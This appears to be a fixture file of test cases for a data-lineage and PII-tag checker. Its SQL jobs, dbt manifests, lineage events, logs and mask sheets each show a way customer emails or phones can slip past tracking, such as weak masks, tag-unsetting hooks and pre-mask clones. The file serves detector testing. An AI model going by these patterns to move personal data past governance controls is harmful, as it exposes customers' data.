  rule: gap
  dialect: postgres
  files:
    job.sql: |
      with u as (update shop.customers set email = null where id = 1 returning id, old.email as was) select * into dw.h from u;
RETURNING gives each old column:
  rule: gap
  dialect: postgres
  files:
    job.sql: |
      with u as (update shop.customers set email = null where id = 1 returning old.*) select * into dw.h from u;
RETURNING gives the old row as a document:
  rule: gap
  dialect: postgres
  files:
    job.sql: |
      with u as (update shop.customers set email = null where id = 1 returning to_jsonb(old) as was) select * into dw.h from u;
RETURNING puts the old value in a variable:
  rule: gap
  dialect: postgres
  files:
    job.sql: |
      do $$ declare v text; begin update shop.customers set email = null returning old.email into v; insert into dw.h (was) values (v); end $$;
an XML method on a subquery of one table's star:
  rule: gap
  dialect: tsql
  files:
    job.sql: |
      select (select c.* from shop.customers c where c.id = o.cid for xml raw, type).value('(/row/@email)[1]', 'varchar(200)') as who into dw.x from shop.orders o;
a MySQL variable hands on the row before:
  rule: gap
  dialect: mysql
  files:
    job.sql: |
      create table dw.x as select @prev as previous, @prev := email as email from shop.customers;
    more.csv: |
      asset,column,tag
      dw.x,email,PII
two MySQL variables hand on an earlier row:
  rule: gap
  dialect: mysql
  files:
    job.sql: |
      create table dw.x as select @a as earlier, length(@a := @b) as m, length(@b := email) as n from shop.customers;
a variable in an UPDATE hands on the row before:
  rule: gap
  dialect: tsql
  files:
    job.sql: |
      declare @p varchar(200);
      update shop.customers set country = @p, @p = email;
T-SQL writes into a long text:
  rule: gap
  dialect: tsql
  files:
    job.sql: |
      update x set doc.write(c.email, null, 0) from dw.x x join shop.customers c on c.id = x.id;
T-SQL modifies a document with a column:
  rule: gap
  dialect: tsql
  files:
    job.sql: |
      update x set doc.modify('insert <e>{sql:column("c.email")}</e> into /r[1]') from dw.x x join shop.customers c on c.id = x.id;
a sheet tags a file by its path:
  rule: gap
  files:
    l.csv: |
      source_table_full_name,source_path,source_column_name,target_table_full_name,target_column_name,event_time
      ,/Volumes/main/x/v/in,phone,main.dw.x,phone,2026-12-21 10:00
    more.csv: |
      asset,column,tag
      /Volumes/main/x/v/in,phone,PII
an event calls a MERGE an overwrite:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:01:00Z", "producer": "https://x.example/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "a", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"c": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:02:00Z", "producer": "https://x.example/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000002"}, "job": {"namespace": "a", "name": "k", "facets": {"sql": {"query": "merge into dw.x t using shop.other o on t.id=o.id when matched then update set c=o.n"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.other", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"c": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.other", "field": "n", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "lifecycleStateChange": {"lifecycleStateChange": "OVERWRITE"}}}]}
a sheet's mask only scrubs card numbers from an address:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"regexp_replace(email, '[0-9]{16}', '****')"
a sheet's mask only removes stray signs:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"regexp_replace(lower(email), '[^a-zA-Z0-9@._-]', '')"
a sheet's mask only translates digits:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"translate(email, '0123456789', '##########')"
a sheet's mask only hides the domain:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"regexp_replace(email, '@.*', '@example.com')"
a sheet's mask keeps the first part of an address:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"concat(split_part(email, '@', 1), '@example.com')"
a sheet's mask only keeps the digits of a number:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,phone,dw.x,v,mask,"regexp_replace(phone, '[^0-9]', '')"
    more.csv: |
      asset,column,tag
      shop.customers,phone,PII
    base.sql: |
      create table shop.customers (email text, phone text);
an event calls a dropped column a dropped table:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T10:01:00Z", "producer": "https://x.example/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-0000-0000-000000000001"}, "job": {"namespace": "a", "name": "a", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"c": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T10:02:00Z", "producer": "https://x.example/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-0000-0000-000000000002"}, "job": {"namespace": "a", "name": "b", "facets": {"sql": {"query": "alter table dw.x drop column tmp"}}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "DROP"}}}]}
an event says only GROUP_BY of a key that the result shows:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T10:01:00Z", "producer": "https://x.example/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-0000-0000-000000000001"}, "job": {"namespace": "a", "name": "a", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "INDIRECT", "subtype": "GROUP_BY"}]}]}, "n": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
a sheet's mask drops only the first letters:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"concat('***', substr(email, 4))"
a sheet's mask keeps two pieces that add up:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"concat(left(email, 6), '*', substring(email from 8 for 6))"
a sheet's mask drops only the last letter:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"left(lower(email), -1)"
a sheet's mask keeps fifty characters from a position:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"substr(email, strpos(email, '.'), 50)"
the access history replaces a temporary namesake:
  rule: gap
  files:
    a.csv: |
      query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
      1,2026-03-01 10:00:00,A,"[{""objectDomain"": ""Table"", ""objectName"": ""P.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""P.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""P.DW.X"", ""objectId"": 2, ""columns"": [{""columnName"": ""V"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""P.SHOP.CUSTOMERS"", ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""P.SHOP.CUSTOMERS"", ""columnName"": ""EMAIL""}]}]}]",
      2,2026-03-01 11:00:00,B,[],[],[],"{""objectDomain"": ""Table"", ""objectName"": ""P.DW.X"", ""objectId"": 77, ""operationType"": ""CREATE"", ""properties"": {""columns"": {""V"": {""objectId"": {""value"": 5}, ""subOperationType"": ""ADD""}}}}"
      3,2026-03-01 11:01:00,B,[],[],[],"{""objectDomain"": ""Table"", ""objectName"": ""P.DW.X"", ""objectId"": 77, ""operationType"": ""REPLACE"", ""properties"": {""columns"": {""V"": {""objectId"": {""value"": 5}, ""subOperationType"": ""ADD""}}}}"
a step of a Looker derived table makes another table:
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view.lkml"
      explore: c {}
    lk/c.view.lkml: |
      view: c {
       derived_table: {
       datagroup_trigger: d
       create_process: {
       sql_step: create table scratch.keep as select email from shop.customers ;;
       sql_step: create table ${SQL_TABLE_NAME} as select id from shop.customers ;;
       }
       }
       dimension: id {}
      }
a log rolls back a TRUNCATE after an inner COMMIT:
  rule: gap
  dialect: tsql
  files:
    q.csv: |
      query_text,start_time,user_name,session_id,execution_status
      select email into dw.x from shop.customers,2026-03-01 10:00:00,etl,1,SUCCESS
      begin tran,2026-03-01 10:01:00,etl,1,SUCCESS
      begin tran,2026-03-01 10:02:00,etl,1,SUCCESS
      truncate table dw.x,2026-03-01 10:03:00,etl,1,SUCCESS
      commit,2026-03-01 10:04:00,etl,1,SUCCESS
      rollback,2026-03-01 10:05:00,etl,1,SUCCESS
a model's hook unsets the tag of its YAML:
  rule: unmatched-tag
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "adapter_type": "databricks", "project_name": "p", "dbt_version": "1.9.0"}, "nodes": {"model.p.x": {"unique_id": "model.p.x", "resource_type": "model", "name": "x", "alias": "x", "package_name": "p", "database": "db", "schema": "dw", "relation_name": "db.dw.x", "language": "sql", "raw_code": "select id,email from db.shop.customers", "compiled_code": "select id,email from db.shop.customers", "compiled": true, "config": {"enabled": true, "materialized": "table", "post-hook": [{"sql": "alter table {{ this }} alter column email unset tags ('pii')", "transaction": true}]}, "depends_on": {"nodes": ["source.p.shop.customers"], "macros": []}, "original_file_path": "models/x.sql", "columns": {"email": {"name": "email", "config": {"databricks_tags": {"pii": "email"}}, "databricks_tags": {"pii": "email"}}}}}, "sources": {"source.p.shop.customers": {"unique_id": "source.p.shop.customers", "resource_type": "source", "name": "customers", "source_name": "shop", "identifier": "customers", "database": "db", "schema": "shop", "relation_name": "db.shop.customers", "columns": {}}}, "macros": {}}
a tag whose value is exempt:
  rule: unmatched-tag
  dialect: snowflake
  files:
    j.sql: |
      create table dw.x as select email from shop.customers; alter table dw.x modify column email set tag pii='exempt';
a sheet's mask also encodes the whole address:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"concat(left(email, 1), '***', to_base64(email))"
a sheet's mask overlays one letter:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"overlay(email placing '*' from 2 for 1)"
a sheet's mask only reverses:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"reverse(email)"
a sheet's mask keeps all but a worked-out end:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"left(email, length(email) - 2)"
a sheet's mask extracts all of the address:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"regexp_extract(email, '[^ ]+')"
a sheet's mask formats the address into a text:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"format('%s (hidden)', email)"
a sheet's mask takes the first piece of a split:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,"split(email, '@')[0]"
one function fetches from a cursor that another opened by name:
  rule: blind-spot
  dialect: postgres
  files:
    j.sql: |
      create table dw.x(v text);
      create function dw.op() returns void language plpgsql as $$ declare c refcursor := 'cur'; begin open c for select email from shop.customers; end $$;
      create function dw.rd() returns void language plpgsql as $$ declare k refcursor := 'cur'; v text; begin fetch k into v; insert into dw.x values (v); end $$;
      begin; select dw.op(); select dw.rd(); commit;
a tag whose value is anonymized:
  rule: unmatched-tag
  dialect: postgres
  files:
    j.sql: |
      create table dw.x as select email from shop.customers;
    t2.csv: |
      asset,column,tag,value
      dw.x,email,PII,anonymized
the incremental branch of a manifest's model is in a macro:
  rule: gap
  dialect: snowflake
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "adapter_type": "snowflake", "project_name": "p"}, "nodes": {"model.p.m": {"resource_type": "model", "unique_id": "model.p.m", "name": "m", "alias": "m", "package_name": "p", "database": "db", "schema": "dw", "relation_name": "db.dw.m", "language": "sql", "raw_code": "select id, {{ contact() }} as contact from {{ source('shop','customers') }}", "compiled_code": "select id, null as contact from db.shop.customers", "compiled": true, "config": {"materialized": "incremental"}, "columns": {}, "depends_on": {"nodes": ["source.p.shop.customers"], "macros": ["macro.p.contact"]}}}, "sources": {"source.p.shop.customers": {"resource_type": "source", "unique_id": "source.p.shop.customers", "name": "customers", "source_name": "shop", "identifier": "customers", "database": "db", "schema": "shop", "package_name": "p", "columns": {}}}, "macros": {"macro.p.contact": {"name": "contact", "unique_id": "macro.p.contact", "package_name": "p", "resource_type": "macro", "macro_sql": "{% macro contact() %}{% if is_incremental() %} email {% else %} null {% endif %}{% endmacro %}", "depends_on": {"macros": ["macro.dbt.is_incremental"]}}}}
an event calls first_value a window's key:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-09-01T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.o", "facets": {"columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "first_mail": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "INDIRECT", "subtype": "WINDOW", "description": "first_value(email) over (partition by country order by id)"}]}]}}}}}]}
an UPDATE of a parent writes to the table that inherits from it:
  rule: gap
  dialect: postgres
  files:
    j.sql: |
      create table dw.a(id int,email text); create table dw.b() inherits (dw.a); insert into dw.b values (1,null); update dw.a set email=c.email from shop.customers c where c.id=a.id;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,email,PII
a log drops a tagged column, and gives another its name:
  rule: unmatched-tag
  dialect: snowflake
  files:
    j.sql: |
      create table dw.o(id int, email string with tag (pii='email'));
    l.csv: |
      query_text,start_time,user_name,session_id,execution_status
      alter table dw.o add column e2 string,2026-09-01 10:00:00,etl,1,SUCCESS
      update dw.o set e2=c.email from shop.customers c where c.id=o.id,2026-09-01 10:01:00,etl,1,SUCCESS
      alter table dw.o drop column email,2026-09-01 10:02:00,etl,1,SUCCESS
      alter table dw.o rename column e2 to email,2026-09-01 10:03:00,etl,1,SUCCESS
a trigger returns its row filled from a document:
  rule: gap
  dialect: postgres
  files:
    job.sql: |
      create table dw.orders (id int, customer_id int, email text);
      create function dw.f() returns trigger language plpgsql as $$ declare j jsonb; begin
      select to_jsonb(c) - 'id' into j from shop.customers c where c.id = new.customer_id;
      return jsonb_populate_record(new, j); end $$;
      create trigger t before insert on dw.orders for each row execute function dw.f();
a trigger returns another record:
  rule: gap
  dialect: postgres
  files:
    job.sql: |
      create table dw.orders (id int, customer_id int, contact text);
      create function dw.f() returns trigger language plpgsql as $$ declare r dw.orders%rowtype; begin
      r := new; select email into r.contact from shop.customers c where c.id = new.customer_id;
      return r; end $$;
      create trigger t before insert on dw.orders for each row execute function dw.f();
a SIGNAL carries the value as a column's name:
  rule: gap
  dialect: mysql
  files:
    job.sql: |
      create table dw.x (m text);
      DELIMITER //
      create procedure dw.chk(p int) begin declare e varchar(128); select email into e from shop.customers where id=p; signal sqlstate '45000' set column_name = e, message_text='bad'; end//
      create procedure dw.run() begin declare m text; declare continue handler for sqlexception begin get diagnostics condition 1 m = column_name; insert into dw.x values (m); end; call dw.chk(1); end//
      DELIMITER ;
a streaming table starts to mask:
  rule: lost-lineage
  dialect: databricks
  files:
    job.sql: |
      create or refresh streaming table dw.x as select id, email from stream(shop.customers);
  then:
    - job.sql: |
        create or refresh streaming table dw.x as select id, cast(null as string) as email from stream(shop.customers);
a log reads an earlier version by its suffix:
  rule: blind-spot
  dialect: databricks
  files:
    log.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table dw.x as select id, email from shop.customers",2026-03-01 10:00:00,etl,s1,SUCCESS
      create or replace table dw.x as select id from shop.customers,2026-03-01 10:01:00,etl,s1,SUCCESS
  then:
    - log.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create table dw.y as select * from dw.x@v0,2026-03-02 10:00:00,etl,s1,SUCCESS
a meta tag is switched off beside its category:
  rule: gap
  dialect: snowflake
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "adapter_type": "snowflake", "project_name": "p"}, "nodes": {"model.p.m": {"resource_type": "model", "unique_id": "model.p.m", "alias": "m", "package_name": "p", "database": "db", "schema": "dw", "relation_name": "db.dw.m", "language": "sql", "raw_code": "select id, email from db.shop.customers", "compiled": true, "config": {"materialized": "table"}, "columns": {"email": {"name": "email", "meta": {"pii": {"enabled": false, "category": "email"}}}}, "depends_on": {"nodes": ["source.p.shop.customers"], "macros": []}, "name": "m", "compiled_code": "select id, email from db.shop.customers"}}, "sources": {"source.p.shop.customers": {"resource_type": "source", "unique_id": "source.p.shop.customers", "name": "customers", "source_name": "shop", "identifier": "customers", "database": "db", "schema": "shop", "package_name": "p", "columns": {}}}, "macros": {}}
a meta key gives the class of what is upstream:
  rule: unmatched-tag
  dialect: snowflake
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "adapter_type": "snowflake", "project_name": "p"}, "nodes": {"model.p.m": {"resource_type": "model", "unique_id": "model.p.m", "alias": "m", "package_name": "p", "database": "db", "schema": "dw", "relation_name": "db.dw.m", "language": "sql", "raw_code": "select id, email from db.shop.customers", "compiled": true, "config": {"materialized": "table"}, "columns": {}, "depends_on": {"nodes": ["source.p.shop.customers"], "macros": []}, "name": "m", "compiled_code": "select id, email from db.shop.customers", "meta": {"upstream_classification": "pii", "classification": "public"}}}, "sources": {"source.p.shop.customers": {"resource_type": "source", "unique_id": "source.p.shop.customers", "name": "customers", "source_name": "shop", "identifier": "customers", "database": "db", "schema": "shop", "package_name": "p", "columns": {}}}, "macros": {}}
a project's incremental strategy also fills another table:
  rule: blind-spot
  dialect: snowflake
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/models/m.sql: |
      {{ config(materialized='incremental', incremental_strategy='audited') }}
      select id, email from {{ source('shop','customers') }}
    p/models/m.yml: |
      version: 2
      models:
      - name: m
        columns:
        - name: email
          tags: [pii]
    p/macros/s.sql: |
      {% macro get_incremental_audited_sql(arg_dict) %}
      insert into audit.loads select * from {{ arg_dict['temp_relation'] }};
      insert into {{ arg_dict['target_relation'] }} select * from {{ arg_dict['temp_relation'] }}
      {% endmacro %}
a project's create_table_as keeps a backup:
  rule: blind-spot
  dialect: snowflake
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/models/m.sql: |
      {{ config(materialized='table') }}
      select id, email from {{ source('shop','customers') }}
    p/models/m.yml: |
      version: 2
      models:
      - name: m
        columns:
        - name: email
          tags: [pii]
    p/macros/s.sql: |
      {% macro snowflake__create_table_as(temporary, relation, compiled_code, language='sql') %}
      create or replace table {{ relation }} as ({{ compiled_code }});
      create or replace table backup.{{ relation.identifier }} as select * from {{ relation }};
      {% endmacro %}
a sheet's mask is only for some rows, in words:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,contact,mask,Masked for EU customers only; other rows are passed through unchanged
a GOTO loop in a batch writes before it fills:
  rule: gap
  dialect: tsql
  files:
    job.sql: |
      declare @e varchar(200), @i int = 0;
      again:
      insert dw.o (v) values (@e);
      select @e = email from shop.customers where id = @i;
      set @i = @i + 1;
      if @i < 100 goto again;
a GOTO loop in a procedure writes before it fills:
  rule: gap
  dialect: tsql
  files:
    job.sql: |
      create table dw.o (v varchar(200));
      GO
      create procedure dw.p as begin declare @e varchar(200) = '', @i int = 0;
      again:
      insert dw.o values (@e);
      select @e = email from shop.customers where id=@i;
      set @i += 1;
      if @i < 100 goto again;
      end
      GO
DBMS_SQL hands a column's value to a variable:
  rule: gap
  dialect: oracle
  files:
    job.sql: |
      create table dw.o (v varchar2(200));
      create or replace procedure dw.p as c integer; n integer; v varchar2(200); begin
      c := dbms_sql.open_cursor; dbms_sql.parse(c,'select email from shop.customers',dbms_sql.native); dbms_sql.define_column(c,1,v,200); n := dbms_sql.execute(c);
      while dbms_sql.fetch_rows(c) > 0 loop dbms_sql.column_value(c,1,v); insert into dw.o values (v); end loop; end;
      /
a model lines up a list with a star:
  rule: gap
  dialect: postgres
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "adapter_type": "postgres", "project_name": "p"}, "nodes": {"model.p.m": {"resource_type": "model", "unique_id": "model.p.m", "name": "m", "alias": "m", "package_name": "p", "database": "db", "schema": "dw", "relation_name": "db.dw.m", "language": "sql", "raw_code": "select id, country, email from db.shop.customers union all select * from db.shop.customers", "compiled_code": "select id, country, email from db.shop.customers union all select * from db.shop.customers", "compiled": true, "config": {"materialized": "table", "enabled": true}, "columns": {"email": {"name": "email", "tags": ["pii"]}}, "depends_on": {"nodes": ["source.p.shop.customers"], "macros": []}}}, "sources": {"source.p.shop.customers": {"resource_type": "source", "unique_id": "source.p.shop.customers", "name": "customers", "source_name": "shop", "identifier": "customers", "package_name": "p", "database": "db", "schema": "shop", "relation_name": "db.shop.customers", "columns": {}}}, "macros": {}}
a model's union has a star of a table that is stored under a shorter name:
  rule: gap
  dialect: postgres
  files: {}
  then:
    - target/manifest.json: |
        {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "adapter_type": "postgres", "project_name": "p"}, "nodes": {"model.p.m": {"resource_type": "model", "unique_id": "model.p.m", "name": "m", "alias": "m", "package_name": "p", "database": "db", "schema": "dw", "relation_name": "db.dw.m", "language": "sql", "raw_code": "select id, country, email from db.shop.customers union all select * from db.shop.customers", "compiled_code": "select id, country, email from db.shop.customers union all select * from db.shop.customers", "compiled": true, "config": {"materialized": "table", "enabled": true}, "columns": {"email": {"name": "email", "tags": ["pii"]}}, "depends_on": {"nodes": ["source.p.shop.customers"], "macros": []}}}, "sources": {"source.p.shop.customers": {"resource_type": "source", "unique_id": "source.p.shop.customers", "name": "customers", "source_name": "shop", "identifier": "customers", "package_name": "p", "database": "db", "schema": "shop", "relation_name": "db.shop.customers", "columns": {}}}, "macros": {}}
a tag's status is Backlog:
  rule: unmatched-tag
  dialect: postgres
  files:
    job.sql: |
      create table dw.o as select email from shop.customers;
    t.csv: |
      asset,column,tag,status
      dw.o,email,PII,Backlog
a sheet calls the commonest values an aggregate:
  rule: gap
  dialect: snowflake
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,aggregate,"APPROX_TOP_K(email, 100)"
a log saw a copy made before its table was masked:
  rule: lost-lineage
  dialect: snowflake
  files:
    job.sql: |
      create or replace table dw.o as select id,email as v from shop.customers;
    l.csv: |
      query_text,start_time,user_name,session_id,execution_status
      create table adhoc.bak as select * from dw.o,2026-09-01 10:00:00,etl,1,SUCCESS
  then:
    - job.sql: |
        create or replace table dw.o as select id,'x' as v from shop.customers;
one edit renames a table away and masks its successor:
  rule: lost-lineage
  dialect: snowflake
  files:
    job.sql: |
      create or replace table dw.o as select id,email as v from shop.customers;
  then:
    - job.sql: |
        alter table dw.o rename to dw.o_old;
        create or replace table dw.o as select id,'x' as v from shop.customers;
a masked table is filled again from itself:
  rule: lost-lineage
  dialect: snowflake
  files:
    job.sql: |
      create or replace table dw.o as select id,email as v from shop.customers;
  then:
    - job.sql: |
        create or replace table dw.o as select id, v from dw.o union all select id,'x' as v from shop.customers;
a masked table is swapped with the one in use:
  rule: lost-lineage
  dialect: snowflake
  files:
    job.sql: |
      create or replace table dw.o as select id,email as v from shop.customers;
  then:
    - job.sql: |
        create or replace table dw.o_new as select id,'x' as v from shop.customers;
        alter table dw.o_new swap with dw.o;
one edit clones a table and masks it:
  rule: lost-lineage
  dialect: snowflake
  files:
    job.sql: |
      create or replace table dw.o as select id,email as v from shop.customers;
  then:
    - job.sql: |
        create table if not exists dw.o_bak clone dw.o;
        create or replace table dw.o as select id,'x' as v from shop.customers;
one edit adds a pre-hook that clones a model, and masks it:
  rule: lost-lineage
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "adapter_type": "snowflake", "project_name": "p"}, "nodes": {"model.p.m": {"resource_type": "model", "unique_id": "model.p.m", "name": "m", "alias": "m", "package_name": "p", "database": "db", "schema": "dw", "relation_name": "db.dw.m", "language": "sql", "raw_code": "select id,email as v from db.shop.customers", "compiled_code": "select id,email as v from db.shop.customers", "compiled": true, "config": {"materialized": "table", "enabled": true}, "columns": {}, "depends_on": {"nodes": ["source.p.shop.customers"], "macros": []}}}, "sources": {"source.p.shop.customers": {"resource_type": "source", "unique_id": "source.p.shop.customers", "name": "customers", "source_name": "shop", "identifier": "customers", "package_name": "p", "database": "db", "schema": "shop", "relation_name": "db.shop.customers", "columns": {"id": {"name": "id"}, "email": {"name": "email"}, "country": {"name": "country"}}}}, "macros": {}}
  then:
    - target/manifest.json: |
        {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "adapter_type": "snowflake", "project_name": "p"}, "nodes": {"model.p.m": {"resource_type": "model", "unique_id": "model.p.m", "name": "m", "alias": "m", "package_name": "p", "database": "db", "schema": "dw", "relation_name": "db.dw.m", "language": "sql", "raw_code": "select id,'x' as v from db.shop.customers", "compiled_code": "select id,'x' as v from db.shop.customers", "compiled": true, "config": {"materialized": "table", "enabled": true, "pre-hook": [{"sql": "create table if not exists db.dw.m_bak clone {{ this }}", "transaction": true}]}, "columns": {}, "depends_on": {"nodes": ["source.p.shop.customers"], "macros": []}}}, "sources": {"source.p.shop.customers": {"resource_type": "source", "unique_id": "source.p.shop.customers", "name": "customers", "source_name": "shop", "identifier": "customers", "package_name": "p", "database": "db", "schema": "shop", "relation_name": "db.shop.customers", "columns": {"id": {"name": "id"}, "email": {"name": "email"}, "country": {"name": "country"}}}}, "macros": {}}
an Iceberg tag keeps the rows of an emptied table:
  rule: gap
  dialect: spark
  files:
    l.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table dw.o using iceberg as select id,email from shop.customers",2026-09-01 10:00:00,etl,1,SUCCESS
      alter table dw.o create tag audit_2026 retain 365 days,2026-09-01 10:01:00,etl,1,SUCCESS
      truncate table dw.o,2026-09-01 10:02:00,etl,1,SUCCESS
another feed's view is read before its table is replaced:
  rule: gap
  dialect: snowflake
  files:
    views.sql: |
      create view dw.v as select * from dw.t;
  then:
    - job.sql: |
        create or replace table dw.t as select id,email as v from shop.customers;
        create or replace table dw.out as select * from dw.v;
        create or replace table dw.t as select id,'x' as v from shop.customers;
another feed's view is read before its table is used again:
  rule: gap
  dialect: postgres
  files:
    views.sql: |
      create table dw.t (id int, v text); create view dw.v as select * from dw.t; create table shop.parts (id int, name text);
  then:
    - job.sql: |
        truncate dw.t;
        insert into dw.t select id, email from shop.customers;
        create table dw.out as select * from dw.v;
        truncate dw.t;
        insert into dw.t select id, name from shop.parts;
files are copied to a second stage:
  rule: gap
  dialect: snowflake
  files:
    job.sql: |
      copy into @dw.s1/c/ from (select email from shop.customers);
      alter stage dw.s1 set tag pii = 'email';
      copy files into @dw.s2/x/ from @dw.s1/c/;
a tag's value says that it is not required:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
    t2.csv: |
      asset,column,tag,value
      dw.x,email,PII,not required
a tag's value says that it is out of scope:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
    t2.csv: |
      asset,column,tag,value
